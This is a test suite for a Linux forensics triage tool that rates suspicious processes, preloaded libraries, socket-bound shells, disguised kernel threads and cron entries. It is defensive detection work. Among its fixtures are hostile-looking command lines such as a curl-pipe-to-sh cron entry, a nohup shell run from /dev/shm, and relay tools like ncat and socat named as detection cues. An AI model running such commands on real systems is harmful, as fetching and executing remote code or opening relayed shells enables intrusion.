import { expect, test } from "bun:test";
import { invocationOf } from "../../../runtime/forensics/builtin/interpreters";
import { CHECKS } from "../../../runtime/forensics/triage/checks/checks";
import { mergeSharedLibraries } from "../../../runtime/forensics/triage/checks/grouping";
import { emptyTables } from "../../../runtime/forensics/triage/checks/rows";
import { containerIdIn } from "../../../runtime/kernel/namespaces";

const day = (number, seconds = 0) => new Date(Date.UTC(2024, 0, number, 0, 0, seconds)).toISOString();
const host = [{ boot_time: day(2), capture_time: day(30), packages_changed: day(29) }];
const find = (name, tables) =>
  CHECKS.find((check) => check.name === name).find({ ...emptyTables("linux"), host, ...tables });
const rated = (name, tables) =>
  find(name, tables)
    .map(({ severity }) => severity)
    .join();
const ID = "0123456789abcdef".repeat(4);

test.each([
  ["/usr/bin/bash", "-bash", { runs: "input" }],
  ["/usr/bin/bash (deleted)", "[kworker] -i", { shell: true, runs: "input", interactive: true }],
  ["/usr/bin/bash", "bash -eo pipefail ./a.sh -c", { script: "./a.sh" }],
  ["/usr/bin/bash", "bash -ilc env", { runs: "command" }],
  ["/usr/bin/dash", "sh -s -- arg", { runs: "input" }],
  ["/bin/busybox", "/bin/busybox sh /entry.sh", { interpreter: "sh", script: "/entry.sh" }],
  ["/usr/bin/python3.11", "python3 -W ignore -u /a.py", { shell: false, script: "/a.py" }],
  ["/usr/bin/python3.11", "python3 -um http.server", { runs: "module" }],
  ["/usr/bin/perl", "perl -MIO::Socket -e 1", { runs: "command" }],
  ["/usr/bin/php8.2", "php -d a=b -f /a.php", { script: "/a.php" }],
  ["/usr/bin/node", "node -r ./a.js b.js", { script: "b.js" }],
])("%s, started as %s", (program, line, expected) => {
  expect(invocationOf(program, () => line.split(" "))).toMatchObject(expected);
});

test("a title is no script, and other programs are no interpreters", () => {
  expect(invocationOf("/usr/bin/python3", () => ["gunicorn:", "worker"])).toEqual({
    interpreter: "python",
    shell: false,
  });
  expect(invocationOf("/bin/busybox", () => ["httpd", "-f"])).toBeUndefined();
  for (const program of ["/usr/bin/ssh", "/usr/bin/sha256sum"])
    expect(invocationOf(program, () => [program])).toBeUndefined();
});

test.each([
  [`/docker/${ID}`, ID],
  [`/kubepods.slice/kubepods-pod1.slice/cri-containerd-${ID}.scope`, ID],
  [`/machine.slice/libpod-${ID}.scope/container`, ID],
  [`/machine.slice/libpod-conmon-${ID}.scope`, undefined],
  ["/lxc.payload.web/init.scope", "web"],
  ["/system.slice/docker.service", undefined],
])("the container of %s", (cgroup, id) => expect(containerIdIn(cgroup)).toBe(id));

test.each([
  ["low", "", { path: "/usr/local/lib/libjemalloc.so.2", preloaded_by: "LD_PRELOAD" }],
  ["low", "", { path: "/usr/lib/libjemalloc.so.2", preloaded_by: "/etc/ld.so.preload", uid: 0 }],
  ["high", "", { path: "/tmp/libjemalloc.so.2", preloaded_by: "LD_PRELOAD" }],
  ["low", "", { path: "/usr/lib/liba.so", preloaded_by: "LD_PRELOAD", from_package: true, change_time: day(1) }],
  ["medium", "", { path: "/usr/lib/liba.so", preloaded_by: "LD_PRELOAD", from_package: true, change_time: day(29, 1) }],
  ["low", "", { path: "/usr/lib/liba.so", preloaded_by: "LD_PRELOAD", from_package: true, change_time: day(29) }],
  ["medium", "", { path: "/usr/lib/libjemalloc.so", preloaded_by: "LD_PRELOAD", change_time: day(29) }],
  ["high", "", { path: "/usr/lib/liba.so", preloaded_by: "/etc/ld.so.preload", from_package: true }],
  ["", "low", { path: "/usr/lib/libssl.so.3 (deleted)", upgraded: true }],
  ["", "medium", { path: "/opt/liba.so (deleted)", upgraded: false }],
  ["", "low", { path: "/tmp/libnetty123.so (deleted)", runtime: "libjvm.so" }],
  ["", "high", { path: "/dev/shm/a.so (deleted)", runtime: "libjvm.so" }],
  ["", "high", { path: "/memfd:a (deleted)" }],
  ["", "medium", { path: "/var/tmp/a.so" }],
])("a library is %p as preloaded and %p as stray: %j", (preloaded, stray, row) => {
  const tables = { library_origins: [{ pid: 9, base: "0x1000", ...row }] };
  expect([rated("preloaded_libraries", tables), rated("stray_libraries", tables)]).toEqual([preloaded, stray]);
});

test("a library in every process is one finding", () => {
  const library = { path: "/lib/a.so", base: "0x1000", preloaded_by: "/etc/ld.so.preload" };
  const library_origins = Array.from({ length: 300 }, (_, index) => ({ pid: index + 1, ...library }));
  expect(mergeSharedLibraries(find("preloaded_libraries", { library_origins }))).toMatchObject([
    { severity: "high", summary: expect.stringContaining("300 processes"), evidence: { path: "/lib/a.so" } },
  ]);
});

const connection = {
  pid: 9,
  fd: 0,
  protocol: "tcp",
  state: "ESTABLISHED",
  remote_address: "192.0.2.1",
  remote_port: 80,
};
const unix = { pid: 9, fd: 0, protocol: "unix", state: "ESTABLISHED" };
const installed = { runs: "script", script: "/usr/local/bin/check.sh", deleted: false };

test.each([
  ["high", "a bare shell, even under inetd", { runs: "input" }, connection, "inetd"],
  ["high", "a one-liner", { shell: false, runs: "command" }, connection, "sh"],
  ["low", "an inetd service", installed, connection, "xinetd"],
  ["medium", "a script that connected by itself", installed, connection, "cron"],
  ["", "the journal", { runs: "input", interactive: true }, { ...unix, fd: 1 }, "systemd"],
  ["", "ssh without a terminal", { runs: "input" }, unix, "sshd"],
  ["medium", "a prompt behind a relay", { runs: "input", interactive: true }, unix, "socat"],
  ["high", "an unconnected UDP socket", { runs: "input" }, { pid: 9, fd: 0, protocol: "udp", local_port: 53 }, "sh"],
  ["", "FastCGI", installed, { ...connection, state: "LISTEN", remote_port: 0 }, "systemd"],
  ["", "a client's own socket", { runs: "command" }, { ...connection, fd: 3 }, "sh"],
])("a socket as a stream is %p for %s", (severity, _what, script, socket, parent) => {
  const pslist = [
    { pid: 8, name: parent },
    { pid: 9, ppid: 8 },
  ];
  expect(rated("socket_shells", { pslist, scripts: [{ pid: 9, shell: true, ...script }], netscan: [socket] })).toBe(
    severity,
  );
});

test.each([
  ["medium", "a command under a server", {}],
  ["medium", "a prompt under cron", { parent: "cron", script: { runs: "input" } }],
  ["medium", "sudo to an account that may not log in", { owner: { login_uid: 1000, terminal: "pts/0" } }],
  ["medium", "COPY FROM PROGRAM", { title: "'postgres: 15/main: alice shop [local] COPY'" }],
  ["medium", "a transient unit", { age: 1, cgroup: "/system.slice/run-u7.service" }],
  ["low", "a cron job", { parent: "cron" }],
  ["low", "a start script", { script: installed }],
  ["medium", "a script that was just written", { script: { ...installed, change_time: day(29) } }],
  ["low", "a start script that was just deployed", { age: 1, script: { ...installed, change_time: day(29) } }],
  ["low", "a command through SSH", { parent: "sshd", owner: { uid: 105 } }],
  ["medium", "a container with its own user ids", { owner: { uid: 100_033 }, inner_uid: 33 }],
  ["low", "a service's start", { age: 1 }],
  ["low", "PostgreSQL's archiver", { title: "'postgres: 15/main: archiver archiving 01'" }],
  ["low", "sudo -iu postgres", { script: { runs: "input" }, owner: { uid: 105, login_uid: 1000, terminal: "pts/0" } }],
  ["medium", "a unit that was just defined", { age: 1, script: { unit_changed: day(29) } }],
  ["low", "a unit from before the boot", { age: 1, script: { unit_changed: day(1) } }],
  ["medium", "DynamicUser=", { owner: { uid: 62_000 } }],
  ["medium", "a script where anyone writes", { script: { ...installed, shared_folder: true } }],
  ["high", "a setuid shell", { owner: { uid: 1000, euid: 0 } }],
  ["", "a person", { owner: { uid: 1000 } }],
])("a service's shell is %p for %s", (severity, _what, given) => {
  const { parent = "server", title, age = 600, cgroup = "/system.slice/a.service", script, owner, inner_uid } = given;
  const tables = {
    pslist: [
      { pid: 8, name: parent, uid: 33, create_time: day(2) },
      { pid: 9, ppid: 8, uid: 33, create_time: day(2, age) },
    ],
    cmdline: [{ pid: 8, command_line: title }],
    namespaces: [8, 9].map((pid) => ({ pid, cgroup, inner_uid })),
    accounts: [
      { uid: 33, shell: "/usr/sbin/nologin" },
      { uid: 105, shell: "/bin/bash" },
    ],
    credentials: [{ pid: 9, uid: 33, ...owner }],
    scripts: [{ pid: 9, shell: true, runs: "command", ...script }],
  };
  expect(rated("service_shells", tables)).toBe(severity);
});

test("a shell under another name is found on a socket, and an inetd script's helper is excused", () => {
  const netscan = [9, 10].map((pid) => ({ ...connection, pid }));
  const cmdline = [
    { pid: 9, name: "sync", command_line: "sync -i" },
    { pid: 10, name: "sshd", command_line: "sshd -i" },
  ];
  expect(find("socket_shells", { netscan, cmdline })).toMatchObject([{ pid: 9, severity: "high" }]);
  const pslist = [
    { pid: 8, name: "inetd" },
    { pid: 9, ppid: 8 },
    { pid: 10, ppid: 9 },
  ];
  const scripts = [
    { pid: 9, ...installed },
    { pid: 10, runs: "command" },
  ];
  expect(rated("socket_shells", { netscan, pslist, scripts })).toBe("low,low");
});

test.each([
  ["medium", "a one-liner that connected", { pid: 8, name: "python3" }, { shell: false, runs: "command" }],
  ["", "a server with a terminal", { pid: 8, name: "python3" }, { shell: false, ...installed }],
  ["medium", "a relay", { pid: 8, name: "ncat" }],
  ["", "sshd", { pid: 8, name: "sshd" }],
  ["medium", "a relay in its pipeline", { pid: 10, ppid: 8, name: "openssl", create_time: day(3) }],
  ["", "a relay that its parent started later", { pid: 10, ppid: 8, name: "nc", create_time: day(4) }],
])("a shell with no socket is %p beside %s", (severity, _what, other, script = undefined) => {
  const tables = {
    pslist: [other, { pid: 9, ppid: 8, create_time: day(3) }],
    scripts: [{ pid: 9, shell: true, runs: "input", interactive: true }, ...(script ? [{ pid: 8, ...script }] : [])],
    netscan: [{ ...connection, pid: other.pid, fd: 3, remote_address: "::1" }],
  };
  expect(rated("socket_shells", tables)).toBe(severity);
});

test.each([
  ["high", "sleep", "'[watchdog/0]' 900"],
  ["high", "sleep", "kworker/u4:1 900"],
  ["high", "kworkerds", "a"],
  ["", "lxc-start", "'[lxc monitor] /var/lib/lxc c1'"],
  ["", "a", "migration/run --all"],
])("a kernel thread's name is %p in %s, titled %s", (severity, name, command_line) => {
  const tables = { pslist: [{ pid: 9, ppid: 1, name }], executables: [{ pid: 9, path: "/usr/bin/a" }] };
  expect(rated("kernel_threads", { ...tables, cmdline: [{ pid: 9, command_line }] })).toBe(severity);
});

test("podman's init is no alarm as a container's first process", () => {
  const executables = [8, 9].map((pid) => ({ pid, path: "/run/podman-init" }));
  const namespaces = [{ pid: 8, container_id: ID, inner_pid: 1 }];
  expect(rated("temporary_programs", { executables, namespaces })).toBe("low,medium");
});

test("an acquisition tool and its script may run from /tmp, and a listener there may not", () => {
  const tables = {
    pslist: [{ pid: 8 }, { pid: 9, ppid: 8 }],
    scripts: [{ pid: 8, runs: "script", script: "/tmp/collect.sh" }],
    executables: [
      { pid: 9, path: "/tmp/a", reads_memory: true },
      { pid: 10, path: "/var/tmp/b" },
    ],
    netscan: [connection, { pid: 10, protocol: "tcp", state: "LISTEN", local_address: "127.0.0.1", local_port: 81 }],
  };
  expect(rated("temporary_programs", tables)).toBe("low,medium,low");
  expect(find("temporary_sockets", tables)).toMatchObject([{ kind: "suspicious_listener", severity: "high", pid: 10 }]);
});

test.each([
  ["", { command: "find /tmp/old -delete > /tmp/log" }],
  ["high", { command: "cd / && nohup /bin/sh /dev/shm/a" }],
  ["medium", { command: "curl -s http://example.test/a | sh" }],
  ["medium", { command: "true", change_time: day(29) }],
  ["medium", { command: "true", change_time: day(29, 1), from_package: true }],
  ["low", { command: "true", change_time: day(3) }],
  ["low", { command: "true", change_time: day(29), from_package: true }],
])("a cron entry is %p: %j", (severity, row) => {
  expect(rated("cron", { cron: [{ change_time: day(1), ...row }] })).toBe(severity);
});

test.each([
  ["medium", "socat", 7, { shell: true }],
  ["medium", "server", 7, { shell: false }],
  ["", "sshd-session", 7, { shell: true }],
  ["", "node", 8, { shell: true }],
  ["", "systemd", 7, installed],
])("commands from a Unix socket are %p under %s", (severity, parent, output, script) => {
  const tables = {
    pslist: [
      { pid: 8, name: parent },
      { pid: 9, ppid: 8 },
    ],
    scripts: [{ pid: 9, runs: "input", ...script }],
    netscan: [
      { ...unix, inode: 7 },
      { ...unix, fd: 1, inode: output },
    ],
  };
  expect(rated("socket_shells", tables)).toBe(severity);
});

test.each([
  ["medium", { path: "/run/agent" }],
  ["medium", { path: "/var/lib/php/sessions/a" }],
  ["medium", { path: "/srv/upload/a", shared_folder: true }],
  ["", { path: "/run/k3s/bin/a" }],
])("a program's folder is %p: %j", (severity, row) => {
  expect(rated("temporary_programs", { executables: [{ pid: 9, ...row }] })).toBe(severity);
});

test.each([
  ["medium", { user: "root", uid: 0, password: "inline" }],
  ["medium", { user: "bob", uid: 1001, gid: 0 }],
  ["", { user: "operator", uid: 11, gid: 0 }],
])("an account is %p: %j", (severity, row) => {
  expect(rated("accounts", { accounts: [{ user: "bin", uid: 2, password: "shadow" }, row] })).toBe(severity);
});
